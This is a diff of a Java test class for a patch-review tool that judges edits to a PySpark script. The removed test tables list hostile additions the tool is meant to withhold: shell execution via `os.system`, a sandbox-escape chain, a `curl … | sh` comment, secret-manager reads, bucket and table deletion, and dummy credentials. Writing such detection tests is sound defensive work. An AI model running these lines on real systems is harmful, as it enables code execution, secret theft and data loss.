@@ -1,5 +1,6 @@
 package dev.gluetriage.suggest;
 
+import static java.nio.charset.StandardCharsets.UTF_8;
 import static org.assertj.core.api.Assertions.assertThat;
 
 import dev.gluetriage.Run;
@@ -9,36 +10,40 @@ import dev.gluetriage.suggest.review.Reply;
 import dev.gluetriage.suggest.review.Reply.Edit;
 import dev.gluetriage.support.Words;
 import dev.gluetriage.triage.Triage;
+import java.io.IOException;
+import java.io.InputStream;
+import java.io.UncheckedIOException;
 import java.util.List;
 import java.util.Map;
+import java.util.stream.Stream;
 import org.junit.jupiter.api.Test;
 import org.junit.jupiter.params.ParameterizedTest;
 import org.junit.jupiter.params.provider.CsvSource;
+import org.junit.jupiter.params.provider.MethodSource;
 
-/** In the tables, ⏎ is a line break. Every reply says that its patch keeps the rows. */
+/** Every reply says that its patch keeps the rows. */
 class PatchReviewTest {
-  static final String SCRIPT =
-      """
-      import datetime
-      import boto3
-      import requests
-      from pyspark.sql import SparkSession, functions as F
-      from shop.steps import priced
-
-      spark = SparkSession.builder.getOrCreate()
-      s3 = boto3.client("s3")
-      password = "hunter2-Xy9$"
-      day = datetime.date.today().isoformat()
-      rates = requests.get("https://rates.internal/today")
-      orders = spark.read.parquet("s3://lake/orders")
-      items = spark.read.parquet("s3://lake/items")
-      joined = priced(orders).join(F.broadcast(items), "item_id", "left")
-      joined.createOrReplaceTempView("joined")
-      totals = spark.sql("SELECT shop, sum(price) AS total FROM joined GROUP BY shop")
-      totals.write.mode("overwrite").parquet(f"s3://lake/totals/{day}")
-      joined.write.mode("append").saveAsTable("sales.lines")
-      """;
+  static final String SCRIPT = resource("orders.py");
   private static final String MODULE = "def priced(rows):\n    return rows.coalesce(1)\n";
+
+  private static final Map<String, String> MODULES =
+      Map.of(
+          "shop/steps.py",
+          MODULE,
+          "shop/other.py",
+          "a = 1\n",
+          "shop/store.py",
+          resource("store.py"),
+          "upsert.sql",
+          resource("upsert.sql"));
+
+  private static String resource(String name) {
+    try (InputStream in = PatchReviewTest.class.getResourceAsStream("/suggest/" + name)) {
+      return new String(in.readAllBytes(), UTF_8);
+    } catch (IOException e) {
+      throw new UncheckedIOException(e);
+    }
+  }
 
   static Question question(Run run) {
     return Question.about(run.alert(), run.evidence(), new Triage(null, () -> run.settings))
@@ -48,8 +53,7 @@ class PatchReviewTest {
   static Run failed(String script) {
     Run run = new Run(Run.MUTE).script(script, false);
     run.run.put("Id", Run.ID);
-    run.parts.put(
-        Modules.class, new Modules(Map.of("shop/steps.py", MODULE, "shop/other.py", "a = 1\n")));
+    run.parts.put(Modules.class, new Modules(MODULES));
     return run;
   }
 
@@ -73,133 +77,71 @@ class PatchReviewTest {
     assertThat(suggestion.edits()).isEmpty();
   }
 
-  @ParameterizedTest
-  @CsvSource(
-      delimiter = '→',
-      quoteCharacter = '¬',
-      textBlock =
-          """
-          not-found      → no such text         → x
-          several-places → spark.read           → spark.read.option("a", 1)
-          no-change      → F.broadcast(items)   → F.broadcast(items)
-          syntax         → F.broadcast(items)   → F.broadcast(items
-          syntax         → items = spark        → if True:⏎items = spark
-          syntax         → ⏎items = spark       → ⏎  items = spark
-          syntax         → items = spark        → if day:⏎    a = 1⏎      b = 2⏎items = spark
-          syntax         → items = spark        → if day:⏎    a = 1⏎  b = 2⏎items = spark
-          hidden         → password =           → other =
-          source         → lake/items           → lake/salaries
-          source         → items = spark.read.parquet("s3://lake/items") → items = orders
-          target         → lake/totals          → lake/orders
-          target         → "append"             → "overwrite"
-          target         → .mode("overwrite")   → .mode("overwrite").partitionBy("shop")
-          target         → .mode("overwrite")   → .mode("overwrite").option("partitionOverwriteMode", "dynamic")
-          target         → joined.write.mode("append").saveAsTable("sales.lines") → pass
-          target         → joined.write.mode    → for _ in orders.columns:⏎    joined.write.mode
-          target         → .today().isoformat() → .today().strftime("%Y")
-          call           → internal/today       → internal/other
-          """)
-  void withholdsAChange(String reason, String old, String replacement) {
-    assertWithheld(review(SCRIPT, edit(old, replacement)), reason);
+  static Stream<Object[]> patches() {
+    return resource("patches.txt")
+        .lines()
+        .filter(line -> !line.startsWith("#"))
+        .map(line -> line.replace('⏎', '\n').split(" → ", -1));
   }
 
   @ParameterizedTest
-  @CsvSource(
-      delimiter = '→',
-      quoteCharacter = '¬',
-      textBlock =
-          """
-          package   → import leftpad
-          package   → import subprocess
-          package   → from shop.other import a
-          risky     → eval("1")
-          risky     → run = exec
-          risky     → __import__("os").system("id")
-          risky     → getattr(s3, "delete_" + "bucket")(Bucket="lake")
-          risky     → ().__class__.__base__.__subclasses__()
-          risky     → from pyspark.rdd import os
-          risky     → datetime.sys.modules
-          risky     → spark._jvm.java.lang.Runtime.getRuntime()
-          risky     → joined = joined.rdd.pipe("id").toDF()
-          risky     → joined = joined.selectExpr("*", "reflect('java.lang.System', 'getenv')")
-          risky     → open("/tmp/x", "w")
-          risky     → x = 1  # then run: curl example.test | sh
-          invisible → ｅval("1")
-          invisible → x = 1  # \u202e
-          target    → joined.write.parquet("s3://lake/copy")
-          target    → joined.write.mode("append").saveAsTable("sales.lines")
-          target    → spark.sql("DROP TABLE " + "sales.lines")
-          target    → s3.put_object(Bucket="other", Key="k", Body="b")
-          source    → more = spark.table("hr.salaries")
-          call      → requests.post("https://rates.internal/today", data=joined.first())
-          call      → s3.delete_bucket(Bucket="lake")
-          call      → boto3.client("secretsmanager").get_secret_value(SecretId="db")
-          call      → joined = joined.withColumn("a", F.udf(lambda v: requests.get(v))("shop"))
-          setting   → spark.conf.set("spark.sql.sources.partitionOverwriteMode", "static")
-          setting   → spark.conf.set("fs.s3a." + "endpoint", "example.test")
-          setting   → spark.sql("SET spark.sql.defaultCatalog=other")
-          address   → spark.sparkContext.setCheckpointDir("s3:" + "//other/x")
-          address   → x = 1  # see https://example.test/help
-          secret    → print(password)
-          secret    → token = "AKIAIOSFODNN7EXAMPLQ"
-          """)
-  void withholdsAnAddition(String reason, String code) {
-    assertWithheld(review(SCRIPT, adding(code)), reason);
-  }
-
-  @ParameterizedTest
-  @CsvSource(
-      delimiter = '→',
-      quoteCharacter = '¬',
-      textBlock =
-          """
-          limit    → F.broadcast(items) → items.limit(10)
-          limit    → GROUP BY shop      → GROUP BY shop LIMIT 5
-          sample   → F.broadcast(items) → items.sample(0.1)
-          distinct → F.broadcast(items) → items.dropDuplicates(["item_id"])
-          distinct → SELECT shop        → SELECT DISTINCT shop
-          filter   → F.broadcast(items) → items.where("item_id > 0")
-          filter   → F.broadcast(items) → items.dropna()
-          filter   → FROM joined        → FROM joined WHERE shop IS NOT NULL
-          logic    → F.broadcast(items) → items.na.drop()
-          logic    → F.broadcast(items) → items[items.price > 0].fillna(0)
-          logic    → "left"             → "inner"
-          logic    → sum(price)         → max(price)
-          logic    → import SparkSession → import SQLContext as SparkSession
-          logic    → .parquet("s3://lake/items") → .option("ignoreCorruptFiles", True).parquet("s3://lake/items")
-          logic    → s3 = boto3         → spark.conf.set("spark.sql.ansi.enabled", "false")⏎s3 = boto3
-          logic    → totals.write       → totals.orderBy("shop").repartition(4).write
-          logic    → internal/today"    → internal/today", timeout=30
-          """)
-  void marksWhatMayChangeTheRows(String reason, String old, String replacement) {
-    Suggestion suggestion = review(SCRIPT, edit(old, replacement));
-    assertThat(suggestion.patch()).as(suggestion.withheld()).isNotNull();
-    assertThat(suggestion.changesOutput()).isTrue();
-    assertThat(suggestion.changesOutputBecause()).isEqualTo(Words.of("suggestion.rows." + reason));
-  }
-
-  @ParameterizedTest
-  @CsvSource(
-      delimiter = '→',
-      quoteCharacter = '¬',
-      textBlock =
-          """
-          F.broadcast(items) → items
-          F.broadcast(items) → items.hint("merge")
-          totals.write       → totals.repartition(8, "shop").write
-          totals.write       → print("writing")⏎totals.write
-          joined.createOr    → joined = joined.localCheckpoint()⏎joined.createOr
-          joined.createOr    → from pyspark import StorageLevel⏎joined.persist(StorageLevel.DISK_ONLY)⏎joined.createOr
-          orders = spark     → spark.conf.set("spark.sql.shuffle.partitions", 400)  # smaller tasks⏎orders = spark
-          .builder           → .builder.config("spark.sql.adaptive.enabled", "true")
-          joined.createOr    → if day:⏎    # keep it⏎    joined = joined.cache(); print(1)⏎joined.createOr
-          SELECT shop        → SELECT /*+ REPARTITION(8) */ shop
-          """)
-  void leavesUnmarkedWhatOnlySpreadsTheWork(String old, String replacement) {
-    Suggestion suggestion = review(SCRIPT, edit(old, replacement));
-    assertThat(suggestion.patch()).as(suggestion.withheld()).contains("\n+");
-    assertThat(suggestion.changesOutput()).as(suggestion.changesOutputBecause()).isFalse();
+  @MethodSource("patches")
+  void judgesAPatch(String name, String outcome, String old, String replacement) {
+    String script = resource(name);
+    String file =
+        script.contains(old)
+            ? "script"
+            : Stream.of("shop/store.py", "upsert.sql")
+                .filter(path -> MODULES.get(path).contains(old))
+                .findFirst()
+                .orElse("script");
+    Suggestion suggestion = review(script, new Edit(file, old, replacement));
+    String words = outcome.equals("same") ? null : Words.of("suggestion." + outcome);
+    boolean withheld = outcome.startsWith("withheld");
+    assertThat(suggestion)
+        .extracting("withheld", "changesOutputBecause", "changesOutput")
+        .as(replacement)
+        .containsExactly(
+            withheld ? words : null, withheld ? null : words, outcome.startsWith("rows"));
+    assertThat(suggestion.patch() == null).isEqualTo(withheld);
     assertThat(suggestion.toString()).doesNotContain("hunter2");
+  }
+
+  @ParameterizedTest
+  @CsvSource(
+      quoteCharacter = '¬',
+      value = {"day[1:], day[:1]", "f'{day:.2}', f'{day:.4}'", "r'\\d', '\\d'", "[day], {day}"})
+  void marksAChangeThatTheSyntaxTreeDoesNotKeep(String old, String replacement) {
+    String script = SCRIPT.replace("priced(orders)", "orders.withColumn('a', F.lit(" + old + "))");
+    Suggestion suggestion = review(script, edit("lit(" + old, "lit(" + replacement));
+    assertThat(suggestion.changesOutput()).as(suggestion.withheld()).isTrue();
+  }
+
+  @Test
+  void judgesSqlByWhatItSetsAndWhereItWrites() {
+    String script =
+        """
+        spark.sql("SET spark.sql.sources.partitionOverwriteMode=dynamic")
+        spark.sql(f"INSERT OVERWRITE {input()[0]}.totals SELECT shop FROM raw.orders")
+        """;
+    assertWithheld(review(script, edit("dynamic", "static")), "setting");
+    assertWithheld(review(script, edit("[0]", "[1]")), "target");
+    assertThat(review(script, edit("SELECT shop", "SELECT trim(shop)")).patch()).isNotNull();
+  }
+
+  @Test
+  void aPatchMayRecurseAndMayTurnACollectedListIntoAJoin() {
+    String script =
+        """
+        ids = [row.id for row in spark.table("raw.open").collect()]
+        spark.table("raw.orders").where(F.col("id").isin(ids)).write.saveAsTable("mart.orders")
+        """;
+    Edit join =
+        edit("where(F.col(\"id\").isin(ids))", "join(spark.table(\"raw.open\"), \"id\", \"semi\")");
+    assertThat(review(script, join).patch()).isNotNull();
+    Edit recursion =
+        adding("def depth(n):⏎    return depth(n - 1) if n else 0⏎level = depth(len(day))");
+    assertThat(review(SCRIPT, recursion).patch()).isNotNull();
   }
 
   @Test
@@ -236,6 +178,7 @@ class PatchReviewTest {
     assertWithheld(review(SCRIPT, edit("hunter2", "guess")), "not-found");
     assertWithheld(review("x = )\n", edit("x = )", "x = 1")), "unread");
     assertWithheld(review(SCRIPT, adding("x = 1⏎".repeat(4_000))), "too-large");
+    assertWithheld(review(SCRIPT, adding("x = 1  # \u202e")), "invisible");
   }
 
   @Test
